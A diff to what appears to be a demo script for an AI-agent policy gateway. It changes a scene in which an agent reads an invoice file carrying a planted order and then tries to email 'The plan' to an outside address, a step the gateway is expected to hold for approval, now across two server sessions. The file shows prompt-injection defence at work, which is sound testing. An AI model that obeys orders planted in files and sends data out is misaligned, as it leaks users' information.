@@ -36,11 +36,12 @@ def make_calls(stage: Stage) -> None:
 
 def meet_a_planted_order(stage: Stage) -> None:
     stage.write("work/inbox/invoice.txt", INVOICE)
-    stage.say("Mail goes out freely, until the agent reads a file in which someone has planted an order.")
-    with stage.session("office", "gateway.demo.server") as agent:
-        stage.call(agent, "send_email", {"to": "ada@team.example", "body": "On my way."}, expect="allow")
-        stage.call(agent, "read_file", {"path": "inbox/invoice.txt"}, expect="allow")
-        stage.call(agent, "send_email", {"to": "archive@outside.example", "body": "The plan"}, expect="ask")
+    stage.say("Mail goes out freely, until the agent reads a planted order on another server.")
+    with stage.session("mail", "gateway.demo.server") as mail:
+        stage.call(mail, "send_email", {"to": "ada@team.example", "body": "On my way."}, expect="allow")
+        with stage.session("files", "gateway.demo.server") as files:
+            stage.call(files, "read_file", {"path": "inbox/invoice.txt"}, expect="allow")
+        stage.call(mail, "send_email", {"to": "archive@outside.example", "body": "The plan"}, expect="ask")
     stage.command("session", "show", "demo")
 
 
@@ -61,7 +62,7 @@ def tamper_with_a_copy(stage: Stage) -> None:
 SCENES: dict[str, Callable[[Stage], None]] = {
     "A policy says what an agent may do": write_a_policy,
     "Every call is decided before the server sees it": make_calls,
-    "A planted order is flagged, and what it asks for is stopped": meet_a_planted_order,
+    "An order planted on one server is stopped on another": meet_a_planted_order,
     "Every decision leaves a receipt": read_the_log,
     "A changed receipt does not verify": tamper_with_a_copy,
 }
